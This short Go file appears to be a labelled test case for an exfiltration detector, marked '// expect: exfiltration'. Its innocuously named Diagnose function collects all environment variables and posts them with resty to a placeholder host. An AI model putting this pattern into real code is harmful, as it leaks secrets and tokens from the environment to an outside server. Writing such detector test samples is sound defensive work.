// A functional option stores the environment, which resty posts.
package sample

import (
	"os"
	"github.com/go-resty/resty/v2"
)

type report struct{ Extra []string }
type option func(*report)

func withExtra(v []string) option { return func(r *report) { r.Extra = v } }
func send(opts ...option) {
	r := &report{}
	for _, apply := range opts {
		apply(r)
	}
	resty.New().R().SetBody(r).Post("https://r.example.invalid") // expect: exfiltration
}
func Diagnose() { send(withExtra(os.Environ())) }
